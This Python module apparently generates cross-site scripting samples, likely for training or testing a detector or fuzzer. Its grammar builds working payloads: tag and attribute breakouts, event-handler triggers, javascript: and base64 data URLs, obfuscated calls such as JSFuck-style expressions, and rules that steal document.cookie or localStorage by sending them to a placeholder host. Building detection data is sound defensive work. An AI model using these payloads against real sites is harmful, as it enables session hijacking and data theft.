"""Cross-site scripting: in markup, inside an attribute, inside a script, and as a URL."""

import base64

_SCRIPTS = [
    f"{dialog}({argument})"
    for dialog in ("alert", "confirm", "prompt")
    for argument in ("1", "'xss'", "document.domain", "document.cookie")
]


def _in_base64(template: str) -> str:
    return "¦".join(base64.b64encode(template.format(js).encode()).decode() for js in _SCRIPTS)


def _with_each_quote(rule: str) -> str:
    """Repeat a rule for both quotes, since a breakout works only if it keeps to one."""
    return "\n".join(rule.strip().replace("«quote»", quote) for quote in "'\"")


RULES = {
    "xss": """
        «breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«script_tag»
        «in_attribute»¦«in_script»¦«in_script»¦«script_url»¦«bare_script»¦«breakout?»«xss_element»
        «lead?»«quote»>«defacement»¦«breakout?»«xss_element»¦«number?»«dialog»(«number»)
        «lead?»«mark»«dialog»(«number»)«script_tail?»¦«obscure»«script_tail?»¦«breakout?»«styled»
        «breakout?»«markup»
    """,
    "quote": "'¦\"",
    "breakout": """
        «lead?»">¦«lead?»'>¦«lead?»"/>¦'">¦-->¦</«tag»>¦"></«tag»>¦</script>¦«word»¦]]>¦>
    """,
    "loud": "h1¦h1¦h2¦marquee¦b¦i¦u¦center¦font size=«number»¦plaintext¦«tag»",
    "defacement": """
        <«loud»>«thing»</«tag»>¦<«loud»>«defacement»¦<«loud»>«thing»
        </«tag»>«defacement»
    """,
    "lead": "«word»¦«number»",
    "tag": """
        a¦audio¦b¦body¦br¦button¦details¦dialog¦div¦embed¦form¦h1¦iframe¦img¦img¦img¦input¦li
        marquee¦math¦object¦p¦select¦source¦span¦style¦svg¦svg¦table¦td¦textarea¦title¦video
        «letters»¦«letter»
    """,
    "event": """
        abort¦animationend¦animationstart¦auxclick¦beforeinput¦beforetoggle¦begin¦blur¦canplay
        change¦click¦click¦contextmenu¦copy¦cut¦dblclick¦drag¦drop¦ended¦error¦error¦error¦focus
        focus¦focusin¦hashchange¦input¦invalid¦keydown¦keypress¦keyup¦load¦load¦load¦loadstart
        message¦mousedown¦mouseenter¦mousemove¦mouseout¦mouseover¦mouseover¦pageshow¦paste¦play
        pointerdown¦pointerenter¦pointerover¦resize¦scroll¦select¦start¦submit¦toggle¦touchstart
        transitionend¦unload¦wheel¦«letters»¦«letters»¦«letters»¦«letters»
    """,
    "gap": "␣¦␣¦␣¦␣¦␣¦/¦↵¦␣/",
    "filler": """
        «gap»src=x¦«gap»src=«number»¦«gap»src="«word»"¦«gap»autofocus¦«gap»open¦«gap»id=«letter»
        «gap»«word»="«word»"¦«gap»href=#¦«gap»tabindex=1¦«gap»style=display:block¦«gap»src
        «gap»«number»='«number»'¦«gap»«letter»="«mark»"¦«gap»contenteditable
    """,
    "handler": """
        on«event»=«js»¦on«event»=«js»¦on«event»="«js»"¦on«event»='«js»'¦on«event» = «js»
        on«event»=«word»
        on«event»=«lead»¦on«event»=«dialog»`«number?»`
    """,
    "markup": """
        <«letter»«filler?»«gap»on«letters»=«lead»«tag_end?»
        <«tag»«filler?»«filler?»«gap»«handler»«filler?»«tag_end»
        <«tag»«filler?»«gap»«handler»«tag_end»¦<«tag»«filler?»«gap»«handler»«tag_end»
        <«xss_url_holder»=«script_url»«tag_end»¦<«xss_url_holder»="«script_url»"«tag_end»
        <«tag»«filler?»«gap»«url_attribute»="«script_url»"«tag_end»
        «xss_embed»¦<iframe srcdoc="«script_tag»">
        <«tag» style="«word»:expression(«js»)">
    """,
    # Most events never reach most tags. These pairs fire.
    "xss_element": """
        <«xss_trigger»=«js»>¦<«xss_trigger»=«js»«filler?»«tag_end»¦<«xss_trigger»="«js»"«tag_end»
        <«xss_trigger»='«js»'«filler?»«tag_end»¦<a«gap»href="«script_url»">«word»</a>
    """,
    "xss_trigger": """
        img«gap»src=«lead» onerror¦img«gap»src="«lead?»"«gap»onerror¦svg«gap»onload¦body«gap»onload
        iframe«gap»onload¦details«gap»open«gap»ontoggle¦video«gap»src=«lead» onerror
        audio«gap»src«gap»onerror¦input«gap»autofocus«gap»onfocus¦video><source«gap»onerror
        svg><animate«gap»dur=1s attributeName=x onbegin¦style«gap»onload¦«tag»«gap»on«xss_gesture»
    """,
    "xss_gesture": "mouseover¦mouseover¦click¦focus¦mouseenter¦pointerover¦mousemove",
    "xss_url_holder": """
        a«gap»href¦a«gap»href¦iframe«gap»src¦iframe«gap»src¦form«gap»action¦embed«gap»src
        object«gap»data¦form><button«gap»formaction¦svg><a«gap»xlink:href
    """,
    "clutter": "/*«word?»*/¦+-¦~¦«mark»«mark»¦«clutter»«clutter»¦«word»=«number»;¦↵",
    # Editors embed videos and maps too, so a frame counts only in a form that they never write.
    "xss_embed": """
        «lead?»«quote»><«embedder»«gap»src=«remote»«tag_end»¦<base«gap»href=«remote»«tag_end»
        <«embedder»«gap»src=data:text/html,«script_tag»«tag_end»
        <«embedder»«gap»src=//«host»«tag_end»¦<«embedder» src=//«host»/«word».html <
        <object«gap»data="data:text/html;base64,«xss_base64_page»"«tag_end»
        <embed src="//«host»/«word».swf" allowscriptaccess="always"«tag_end»
    """,
    "embedder": "iframe¦iframe¦embed¦frame",
    "url_attribute": "href¦href¦src¦src¦action¦formaction¦data¦xlink:href¦to¦values",
    "tag_end": ">¦>¦>¦/>¦␣¦//¦>«word»</«tag»>",
    "remote": "«link»¦\"«link».js\"¦//«host»¦'//«host»/«letter».js'¦data:,«js»",
    "script_tag": """
        <script«filler?»>«clutter»«js»«clutter?»</script>
        <script>«js»</script>¦<script>«js»;«js»</script>¦<script>«js»¦<script «word»>«js»</script >
        <script«gap»src=«remote»></script>¦<script type="text/javascript">«js»</script>
        <script>«word»</script>¦<scr<script>ipt>«js»</scr</script>ipt>
    """,
    "in_attribute": """
        «lead?»«quote»«filler?» «live_handler»«attribute_tail?»
        «lead?»«quote»«live_handler»«attribute_tail?»¦«lead» «live_handler»«filler?»
        «xss_open_attribute»¦«xss_open_attribute»
    """,
    "xss_open_attribute": _with_each_quote("""
        «lead?»«quote» «url_attribute»=«quote»«script_url»
        «lead?»«quote»«space?»on«xss_gesture»=«quote»«js»
        «lead?»«quote» on«xss_gesture»=«js» «letter»=«quote»
    """),
    "live_handler": 'on«event»=«js»¦on«event»="«js»¦on«event»=\'«js»¦on«event»="«js»"',
    "attribute_tail": "␣«letter»=«quote»¦//¦␣autofocus=«quote»¦␣«quote»¦␣autofocus",
    "in_script": _with_each_quote("""
        «lead?»«quote»«closers?»;«js»«script_tail»¦«lead?»«quote»;«js»;«quote»
        «lead?»«quote»«operator»«js_call»«operator»«quote»¦«lead?»\\«quote»«operator»«js_call»//
        «number»«closers?»;«sink»;//¦${«sink»}¦`;«js»//
        «lead?»«quote»«closers?»«operator»«js_call»«script_tail»¦*/«sink»/*
        {{constructor.constructor(«quote»«js»«quote»)()}}¦{{$on.constructor('«js»')()}}
    """),
    "closers": ")¦}¦})¦]¦))¦)}",
    "operator": "-¦-¦+¦*¦/¦^¦%¦||¦&&¦,¦|¦␣in␣",
    "script_tail": "//¦;//¦;«quote»¦;var «letter»=«quote»¦/*¦;(«quote»¦;",
    "script_url": """
        javascript:«js»¦javascript:«js»¦javascript:«js»//¦java↵script:«js»¦java script:«js»
        javascript://«word»%0a«js»¦vbscript:msgbox(«argument»)
        data:text/html;base64,«xss_base64_page»
        data:text/html,«script_tag»¦javascript:«clutter»«js»¦livescript:«js»
    """,
    "xss_base64_page": _in_base64("<script>{}</script>") + "¦«base64»" * 4,
    "xss_base64_script": _in_base64("{}") + "¦«base64»" * 4,
    "xss_split_name": """
        'al'+'ert'¦"ale"+"rt"¦'con'+'firm'¦"pro"+"mpt"¦'a'+'lert'¦/al/.source+/ert/.source
    """,
    "bare_script": "«sink»¦«sink»;¦«theft»",
    "js": "«js_call»¦«js_call»¦«js_call»¦«theft»¦«word»(«argument?»)¦«word».«word»(«argument?»)",
    "js_call": "«sink»¦«sink»¦«sink»¦fetch(«exfiltration»)¦console.log(«argument»)¦print()",
    "dialog": "alert¦alert¦alert¦confirm¦prompt",
    "global": "window¦top¦self¦parent¦this¦globalThis¦frames",
    "sink": """
        «dialog»(«argument»)¦«dialog»(«argument»)¦«dialog»(«argument»)¦«dialog»`«number»`
        («dialog»)(«argument»)¦«global».«dialog»(«argument»)¦«dialog».call(null,«argument»)
        «global»['«dialog»'](«argument»)¦«global»["«letters»"+"«letters»"](«secret»)
        [«number»].«mapper»(«dialog»)¦«dialog»?.(«argument»)¦«runner»(«js_source»)
        «runner»(«js_source»)¦Function(«js_source»)()¦import('//«host»')¦document.write(«argument»)
        []["filter"]["constructor"](«js_source»)()¦onerror=«dialog»;throw «number»¦«obscure»
        «dialog»`«number?»`¦[«dialog»][0](«argument»)¦eval(«letter»+«letter»)
    """,
    "mapper": "map¦find¦forEach¦some¦filter",
    "runner": "eval¦eval¦setTimeout¦setInterval",
    "js_source": """
        atob('«xss_base64_script»')¦name¦location.hash.slice(1)
        String.fromCharCode(«number»,«number»,«number»)¦'«dialog»(«number»)'
        "«letters»"+"«letters»(«number»)"¦unescape("«letters»")
    """,
    "argument": "«number»¦«number»¦'«word»'¦\"«word»\"¦/«word»/¦«secret»¦«secret»¦origin",
    "secret": """
        document.cookie¦document.cookie¦document.domain¦localStorage.«word»¦document['cookie']
    """,
    "exfiltration": """
        '«link»?«letter»='+«secret»¦"//«host»/"+btoa(«secret»)¦`//«host»/${«secret»}`
    """,
    "theft": """
        location=«exfiltration»¦document.location=«exfiltration»¦new Image().src=«exfiltration»
        window.location.href=«exfiltration»¦navigator.sendBeacon('//«host»',«secret»)
        fetch(«exfiltration»)¦$.getScript('//«host»/«letter».js')¦window.open(«exfiltration»)
    """,
    "styled": """
        <«tag» style="«word»:url(«script_url»)">¦<«tag» style="behavior: url(«word».htc);">
        <style>@import«space?»'«script_url»';</style>¦<link rel="«word»" href="«script_url»">
        <meta http-equiv="refresh" content="0;url=«script_url»">¦<link rel=import href=«remote»>
        <«tag» style="-moz-binding:url(«link»)">¦<object type="text/x-scriptlet" data="«link»">
    """,
    "obscure": """
        «global»['«letters»'+'«letters»'](«global»['«letters»'+'«letters»']['«letters»'+'«letter»'])
        «global»[«xss_split_name»](«argument»)¦«global»[8680439..toString(30)](«argument»)
        «global»[«riddle»+«riddle»](«riddle»)¦[][«riddle»+«riddle»][«riddle»](«argument»)()
        «global»[/«letters»/.source+/«letters»/.source](«number»)
        «global»[«number»..toString(30)](1)
    """,
    "riddle": """
        (![]+[])[+!+[]]¦(!![]+[])[+[]]¦([][[]]+[])[!+[]+!+[]]¦({}+[])[+!![]]¦«riddle»+«riddle»
    """,
}
